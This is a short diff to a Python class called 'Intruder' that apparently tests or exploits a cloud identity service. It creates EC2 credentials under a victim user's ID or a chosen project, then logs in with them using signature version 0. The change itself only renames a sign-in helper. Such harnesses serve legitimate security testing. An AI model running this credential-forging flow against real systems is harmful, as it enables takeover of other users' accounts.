@@ -59,7 +59,7 @@ class Intruder:
         path = f"/v3/users/{self.victim.id}/credentials/OS-EC2"
         written = self.write("POST", path, {"tenant_id": self.cloud.projects["demo"]})
         key = written.json().get("credential", {"access": "none", "secret": "none"})
-        return written, self._sign_in(key)
+        return written, self.sign_in(key)
 
     def ec2_blob(self) -> tuple[Reply, Reply]:
         return self._post_key(self.victim.id, {})
@@ -91,10 +91,10 @@ class Intruder:
         fields["project_id"] = self.cloud.projects["demo"]
         return self.write(
             "POST", "/v3/credentials", {"credential": fields}
-        ), self._sign_in(key)
+        ), self.sign_in(key)
 
-    def _sign_in(self, key: Json) -> Reply:
-        """With AWS's signature version 0."""
+    def sign_in(self, key: Json) -> Reply:
+        """Logs in with an EC2 key, under AWS's signature version 0."""
         now = time.strftime("%Y-%m-%dT%H:%M:%SZ", time.gmtime())
         mac = hmac.digest(key["secret"].encode(), f"Ask{now}".encode(), hashlib.sha1)
         params = {"SignatureVersion": "0", "Action": "Ask", "Timestamp": now}
